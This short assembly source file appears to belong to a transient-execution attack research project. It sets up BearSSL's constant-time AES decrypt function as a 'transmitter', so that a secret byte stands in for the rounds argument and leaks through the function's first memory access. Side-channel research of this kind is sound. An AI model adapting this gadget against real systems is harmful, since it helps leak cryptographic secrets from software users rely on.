// The transmitter of the redirections is BearSSL's constant-time AES, as the distribution built it:
//
//   br_aes_ct64_bitslice_decrypt(unsigned rounds, const uint64_t *round_keys, uint64_t *state)
//
// The number of rounds is public, and the function starts by reading the last round key, which is
// `rounds` lines into `round_keys`. Each exploit gets there with a secret byte in place of
// `rounds`.
#include "attacks/transient/exploit.h"
// clang-format off

#define DECRYPT br_aes_ct64_bitslice_decrypt

        .bss
        .balign 64
state:  .zero 64

        .macro ARGUMENTS round_keys
        mov esi, offset \round_keys
        mov edx, offset state
        .endm
